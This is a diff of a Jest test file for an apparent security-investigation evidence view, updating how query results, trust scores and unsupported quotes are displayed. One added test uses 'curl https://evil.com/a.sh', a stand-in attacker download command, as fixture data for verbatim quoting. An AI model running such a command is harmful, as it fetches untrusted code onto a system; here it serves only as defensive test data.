@@ -39,10 +39,19 @@ describe("evidence", () => {
 
   it("shows the exact query, the row count and the quoted row, but no invented quote", () => {
     const text = shown(evidenceModal(file, threeRoundEvidence(), ROUND).blocks);
-    expect(text).toContain('E1 · search_logs · Cloud · 1 row\n{"terms":["CreateAccessKey","198.51.100.24"]}');
-    expect(text).toContain("sourceIPAddress: 198.51.100[.]24");
-    expect(text).toContain("1 citation of this result failed the check.");
+    expect(text).toMatch(/E1 · search_logs · Cloud · 1 row\s+0.92 Trustworthy · The key-rotator role/);
+    expect(text).toContain('{"terms":["CreateAccessKey","198.51.100.24"]}');
+    expect(text).toContain("sourceIPAddress: 198.51.100.24");
+    expect(text).toContain("Left out 1 quote that this result does not bear out.");
     expect(text).not.toContain(INVENTED_QUOTE);
+  });
+
+  it("gives a quote exactly, as code", () => {
+    const quote = "curl https://evil.com/a.sh";
+    const evidence = [anEvidence({ rows: [aRow({ command: quote })] })];
+    const findings = [aFinding({ citations: [aCitation({ quote })] })];
+    const view = evidenceModal(aCase({ evidence, findings }), evidence, ROUND);
+    expect(ofType("text", view)).toContainEqual({ type: "text", text: quote, style: { code: true } });
   });
 
   it("marks a derived quote", () => {
